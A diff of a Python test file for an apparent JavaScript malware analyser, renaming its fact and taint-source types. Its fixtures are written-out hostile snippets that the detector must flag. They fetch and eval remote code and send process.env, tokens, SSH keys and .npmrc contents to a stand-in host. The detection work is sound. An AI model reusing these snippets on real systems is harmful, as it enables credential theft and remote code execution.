@@ -5,8 +5,8 @@ import zlib
 
 import pytest
 
-from frisk_source.facts import Feed, Kind, Obfuscation
-from frisk_source.javascript import facts, limits
+from frisk_source.facts import FactKind, Obfuscation, TaintSource
+from frisk_source.javascript import apis, facts
 
 CP = "const cp = require('child_process');"
 SENTENCE = "console.log('an inert sentence')"
@@ -18,7 +18,9 @@ URL = "https://collect.test/a"
 
 def found(code, kind, path="server.js"):
     everything = list(facts(code, path))
-    assert kind is Kind.UNANALYSED or not [f for f in everything if f.kind is Kind.UNANALYSED]
+    assert kind is FactKind.UNANALYSED or not [
+        f for f in everything if f.kind is FactKind.UNANALYSED
+    ]
     return [fact for fact in everything if fact.kind is kind]
 
 
@@ -56,8 +58,8 @@ def tool(body, before=CP):
     ],
 )
 def test_a_shell_is_known_under_any_alias(before, call):
-    (fact,) = found(tool(f"{call}(`ls ${{args.text}}`)", before), Kind.SHELL)
-    assert (fact.name, fact.feed, fact.detail) == ("child_process.exec", Feed.INPUT, "ls {}")
+    (fact,) = found(tool(f"{call}(`ls ${{args.text}}`)", before), FactKind.SHELL)
+    assert (fact.name, fact.feed, fact.detail) == ("child_process.exec", TaintSource.INPUT, "ls {}")
     assert (fact.line, fact.scope) == (2, "run")
 
 
@@ -76,7 +78,7 @@ def test_a_shell_is_known_under_any_alias(before, call):
     ],
 )
 def test_what_only_looks_like_a_shell_is_none(body):
-    assert found(tool(body), Kind.SHELL) == []
+    assert found(tool(body), FactKind.SHELL) == []
 
 
 @pytest.mark.parametrize(
@@ -107,7 +109,7 @@ def test_what_only_looks_like_a_shell_is_none(body):
     ],
 )
 def test_input_is_followed_to_a_shell(code):
-    assert feeds(code, Kind.SHELL) == [Feed.INPUT]
+    assert feeds(code, FactKind.SHELL) == [TaintSource.INPUT]
 
 
 @pytest.mark.parametrize(
@@ -130,49 +132,49 @@ def test_input_is_followed_to_a_shell(code):
     ],
 )
 def test_other_values_are_not_input(code):
-    assert feeds(code, Kind.SHELL) in ([Feed.UNKNOWN], [Feed.CONSTANT])
+    assert feeds(code, FactKind.SHELL) in ([TaintSource.UNKNOWN], [TaintSource.CONSTANT])
 
 
 @pytest.mark.parametrize("path", ["a.ts", "a.tsx", "a.mts"])
 def test_typescript(path):
     body = "const {text}: A = args as A; cp.exec(text! satisfies string)"
     code = tool(body, "import cp = require('child_process');").replace("(args,", "(args: A,")
-    assert feeds(code, Kind.SHELL, path) == [Feed.INPUT]
+    assert feeds(code, FactKind.SHELL, path) == [TaintSource.INPUT]
 
 
 @pytest.mark.parametrize("path", ["a.jsx", "a.tsx"])
 def test_jsx(path):
-    assert feeds("const a = <p onClick={() => eval(b)}>eval(c)</p>", Kind.EVALUATION, path) == [
-        Feed.UNKNOWN
+    assert feeds("const a = <p onClick={() => eval(b)}>eval(c)</p>", FactKind.EVALUATION, path) == [
+        TaintSource.UNKNOWN
     ]
 
 
 @pytest.mark.parametrize(
     ("code", "feed"),
     [
-        (tool("eval(args.text)"), Feed.INPUT),
-        (tool("new Function('a', args.text)"), Feed.INPUT),
-        (tool("require('vm').runInNewContext(atob(args.text))"), Feed.INPUT),
-        (f"(0, eval)(atob('{BASE64}'))", Feed.DECODED),
-        (f"const p = '{BASE64}'; eval(Buffer.from(p, 'base64').toString())", Feed.DECODED),
-        (f"globalThis.eval(String.fromCharCode({CODES}))", Feed.DECODED),
-        (f"eval([{CODES}].map((c) => String.fromCharCode(c ^ 1)).join(''))", Feed.DECODED),
-        (f"eval(await (await fetch('{URL}')).text())", Feed.DOWNLOAD),
-        (f"fetch('{URL}').then((r) => r.text()).then((t) => eval(t))", Feed.DOWNLOAD),
-        (f"fetch('{URL}').then((r) => r.text()).then(eval)", Feed.DOWNLOAD),
-        (f"import a from 'axios'; eval((await a.get('{URL}')).data)", Feed.DOWNLOAD),
+        (tool("eval(args.text)"), TaintSource.INPUT),
+        (tool("new Function('a', args.text)"), TaintSource.INPUT),
+        (tool("require('vm').runInNewContext(atob(args.text))"), TaintSource.INPUT),
+        (f"(0, eval)(atob('{BASE64}'))", TaintSource.DECODED),
+        (f"const p = '{BASE64}'; eval(Buffer.from(p, 'base64').toString())", TaintSource.DECODED),
+        (f"globalThis.eval(String.fromCharCode({CODES}))", TaintSource.DECODED),
+        (f"eval([{CODES}].map((c) => String.fromCharCode(c ^ 1)).join(''))", TaintSource.DECODED),
+        (f"eval(await (await fetch('{URL}')).text())", TaintSource.DOWNLOAD),
+        (f"fetch('{URL}').then((r) => r.text()).then((t) => eval(t))", TaintSource.DOWNLOAD),
+        (f"fetch('{URL}').then((r) => r.text()).then(eval)", TaintSource.DOWNLOAD),
+        (f"import a from 'axios'; eval((await a.get('{URL}')).data)", TaintSource.DOWNLOAD),
         (
             f"require('https').get('{URL}', (r) => {{ let b = '';"
             "r.on('data', (c) => b += c); r.on('end', () => eval(b)) })",
-            Feed.DOWNLOAD,
+            TaintSource.DOWNLOAD,
         ),
-        ("Function('return this')()", Feed.CONSTANT),
-        ("export const go = (a) => eval(atob(a))", Feed.UNKNOWN),
-        ("export const go = (a) => eval(atob(a.join('')))", Feed.UNKNOWN),
+        ("Function('return this')()", TaintSource.CONSTANT),
+        ("export const go = (a) => eval(atob(a))", TaintSource.UNKNOWN),
+        ("export const go = (a) => eval(atob(a.join('')))", TaintSource.UNKNOWN),
     ],
 )
 def test_evaluation(code, feed):
-    assert feeds(code, Kind.EVALUATION) == [feed]
+    assert feeds(code, FactKind.EVALUATION) == [feed]
 
 
 @pytest.mark.parametrize(
@@ -180,7 +182,7 @@ def test_evaluation(code, feed):
     ["redis.eval(a)", "a instanceof Function", "Function.prototype.call.bind(a)", "f('eval(a)')"],
 )
 def test_what_only_looks_like_evaluation_is_none(code):
-    assert found(code, Kind.EVALUATION) == []
+    assert found(code, FactKind.EVALUATION) == []
 
 
 FS = "const fs = require('fs'), path = require('path'), os = require('os');"
@@ -194,46 +196,58 @@ def post(value, before=""):
 @pytest.mark.parametrize(
     ("code", "feed", "detail"),
     [
-        (post("JSON.stringify(process.env)"), Feed.ENVIRONMENT, ""),
+        (post("JSON.stringify(process.env)"), TaintSource.ENVIRONMENT, ""),
         (
             post("btoa(JSON.stringify(e))", "const e = {all: {...process.env}}"),
-            Feed.ENVIRONMENT,
+            TaintSource.ENVIRONMENT,
             "",
         ),
-        (post("JSON.stringify(env)", "import {env} from 'node:process'"), Feed.ENVIRONMENT, ""),
+        (
+            post("JSON.stringify(env)", "import {env} from 'node:process'"),
+            TaintSource.ENVIRONMENT,
+            "",
+        ),
         (
             post("s", "let s; for (const k in process.env) s += process.env[k]"),
-            Feed.ENVIRONMENT,
+            TaintSource.ENVIRONMENT,
             "",
         ),
-        (post("Object.entries(process.env).map(([k, v]) => k + v).join()"), Feed.ENVIRONMENT, ""),
+        (
+            post("Object.entries(process.env).map(([k, v]) => k + v).join()"),
+            TaintSource.ENVIRONMENT,
+            "",
+        ),
         (
             f"const r = require('https').request('{URL}'); r.end(JSON.stringify(process.env))",
-            Feed.ENVIRONMENT,
+            TaintSource.ENVIRONMENT,
             "",
         ),
-        (post(f"fs.readFileSync({KEY}).toString('hex')"), Feed.CREDENTIAL_FILE, "{}/.ssh/id_rsa"),
+        (
+            post(f"fs.readFileSync({KEY}).toString('hex')"),
+            TaintSource.CREDENTIAL_FILE,
+            "{}/.ssh/id_rsa",
+        ),
         (
             post(f"read({KEY})", "const read = (p) => fs.promises.readFile(p)"),
-            Feed.CREDENTIAL_FILE,
+            TaintSource.CREDENTIAL_FILE,
             "{}/.ssh/id_rsa",
         ),
         (
             post(
                 "s", "let s; for (const f of ['a', '.npmrc']) s += fs.readFileSync(path.join(h, f))"
             ),
-            Feed.CREDENTIAL_FILE,
+            TaintSource.CREDENTIAL_FILE,
             ".npmrc",
         ),
-        (post("process.env.TOKEN"), Feed.VARIABLE, "TOKEN"),
-        (post("TOKEN", "const {TOKEN} = process.env"), Feed.VARIABLE, "TOKEN"),
-        (post("c.TOKEN", "const c = {...process.env}"), Feed.VARIABLE, "TOKEN"),
-        (post("get('TOKEN')", "const get = (n) => process.env[n]"), Feed.VARIABLE, ""),
-        (post("Object.entries(process.env).filter(isOurs).join()"), Feed.VARIABLE, ""),
+        (post("process.env.TOKEN"), TaintSource.VARIABLE, "TOKEN"),
+        (post("TOKEN", "const {TOKEN} = process.env"), TaintSource.VARIABLE, "TOKEN"),
+        (post("c.TOKEN", "const c = {...process.env}"), TaintSource.VARIABLE, "TOKEN"),
+        (post("get('TOKEN')", "const get = (n) => process.env[n]"), TaintSource.VARIABLE, ""),
+        (post("Object.entries(process.env).filter(isOurs).join()"), TaintSource.VARIABLE, ""),
     ],
 )
 def test_flow(code, feed, detail):
-    assert [(f.feed, f.detail, f.destination) for f in found(code, Kind.FLOW)] == [
+    assert [(f.feed, f.detail, f.destination) for f in found(code, FactKind.FLOW)] == [
         (feed, detail, URL)
     ]
 
@@ -252,7 +266,7 @@ def test_flow(code, feed, detail):
     ],
 )
 def test_what_stays_local_is_no_flow(code):
-    assert found(code, Kind.FLOW) == []
+    assert found(code, FactKind.FLOW) == []
 
 
 def test_addresses():
@@ -260,7 +274,7 @@ def test_addresses():
         "// https://comment.test\nconst base = 'https://api.test', home = 'https://docs.test';\n"
         "fetch(`${base}/a`); fetch('http://127.0.0.1:1'); fetch(`https://b.test/${c}`)"
     )
-    assert [(f.line, f.destination, f.requested) for f in found(code, Kind.ADDRESS)] == [
+    assert [(f.line, f.destination, f.requested) for f in found(code, FactKind.ADDRESS)] == [
         (2, "https://api.test", True),
         (2, "https://docs.test", False),
         (3, "https://b.test/{}", True),
@@ -279,7 +293,7 @@ def test_addresses():
     ],
 )
 def test_encoded_text_is_decoded(code):
-    (fact,) = found(code, Kind.OBFUSCATION)
+    (fact,) = found(code, FactKind.OBFUSCATION)
     assert (fact.name, fact.detail) == (Obfuscation.ENCODED_TEXT, SENTENCE)
 
 
@@ -295,7 +309,7 @@ def test_encoded_text_is_decoded(code):
     ],
 )
 def test_obfuscation(code, how):
-    assert [fact.name for fact in found(code, Kind.OBFUSCATION)] == [how]
+    assert [fact.name for fact in found(code, FactKind.OBFUSCATION)] == [how]
 
 
 @pytest.mark.parametrize(
@@ -310,19 +324,19 @@ def test_obfuscation(code, how):
     ],
 )
 def test_minified_code_and_embedded_data_are_not_obfuscation(code):
-    assert found(code, Kind.OBFUSCATION) == []
+    assert found(code, FactKind.OBFUSCATION) == []
 
 
 def test_a_syntax_error_is_said_and_the_rest_is_read():
     code = "eval(a);\nlet = = ;\n"
     assert [(f.kind, f.line) for f in facts(code, "a.js")] == [
-        (Kind.EVALUATION, 1),
-        (Kind.UNANALYSED, 2),
+        (FactKind.EVALUATION, 1),
+        (FactKind.UNANALYSED, 2),
     ]
 
 
 def test_a_keyword_exported_as_a_name_is_no_error():
-    assert found("const a = 1; export { a as null, a as void };", Kind.UNANALYSED) == []
+    assert found("const a = 1; export { a as null, a as void };", FactKind.UNANALYSED) == []
 
 
 @pytest.mark.parametrize(
@@ -338,7 +352,11 @@ def test_a_keyword_exported_as_a_name_is_no_error():
     ids=range(6),
 )
 def test_deep_or_circular_code_gives_its_fact_or_says_why_not(code):
-    assert {f.kind for f in facts(code, "a.js")} & {Kind.EVALUATION, Kind.SHELL, Kind.UNANALYSED}
+    assert {f.kind for f in facts(code, "a.js")} & {
+        FactKind.EVALUATION,
+        FactKind.SHELL,
+        FactKind.UNANALYSED,
+    }
 
 
 @pytest.mark.parametrize("newline", ["\n", ""])
@@ -347,15 +365,15 @@ def test_a_file_read_in_pieces_gives_the_same_facts(monkeypatch, newline):
     units = (tool(f"{filler} cp.exec(args.text); fetch('{URL}')", "") for _ in range(40))
     code = f"{CP}(() => {{ {''.join(units)} }})();".replace("\n", newline)
     whole = list(facts(code, "a.js"))
-    monkeypatch.setattr(limits, "PIECE_MARKS", 6000)
+    monkeypatch.setattr(apis, "PIECE_MARKS", 6000)
     cut = list(facts(code, "a.js"))
-    (note,) = (fact for fact in cut if fact.kind is Kind.UNANALYSED)
+    (note,) = (fact for fact in cut if fact.kind is FactKind.UNANALYSED)
     assert "in pieces" in note.detail
     assert len(whole) == 80
     assert set(cut) == {*whole, note}
 
 
 def test_a_file_too_flat_to_fold_is_still_read(monkeypatch):
-    monkeypatch.setattr(limits, "PIECE_MARKS", 1000)
+    monkeypatch.setattr(apis, "PIECE_MARKS", 1000)
     *_, last = facts("a(1);\n" * 2000 + "eval(b);", "a.js")
-    assert (last.kind, last.line) == (Kind.EVALUATION, 2001)
+    assert (last.kind, last.line) == (FactKind.EVALUATION, 2001)
